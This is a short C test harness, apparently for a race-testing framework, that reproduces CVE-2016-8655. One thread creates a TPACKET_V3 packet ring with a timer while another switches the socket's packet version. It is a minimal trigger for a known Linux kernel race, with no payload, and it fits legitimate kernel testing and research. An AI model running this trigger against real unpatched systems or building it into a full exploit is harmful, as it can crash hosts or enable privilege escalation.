/* CVE-2016-8655: a socket's version changes while its ring, and the ring's timer, are set up. */
#include <err.h>
#include <errno.h>
#include <linux/if_packet.h>
#include <sys/socket.h>
#include <unistd.h>

#define TIMER_MILLISECONDS 10

static int packets;

static void set_version(int version)
{
	if (setsockopt(packets, SOL_PACKET, PACKET_VERSION, &version, sizeof(version)) &&
	    errno != EBUSY)
		err(1, "PACKET_VERSION");
}

void test_setup(void)
{
	packets = socket(AF_PACKET, SOCK_RAW, 0);
	set_version(TPACKET_V3);
}

void test_thread1(void)
{
	struct tpacket_req3 ring = {
		.tp_block_size = 4096,
		.tp_block_nr = 1,
		.tp_frame_size = 4096,
		.tp_frame_nr = 1,
		.tp_retire_blk_tov = TIMER_MILLISECONDS,
	};

	if (setsockopt(packets, SOL_PACKET, PACKET_RX_RING, &ring, sizeof(ring)))
		err(1, "PACKET_RX_RING");
}

void test_thread2(void)
{
	set_version(TPACKET_V1);
}

void test_end(void)
{
	usleep(2 * TIMER_MILLISECONDS * 1000);
}
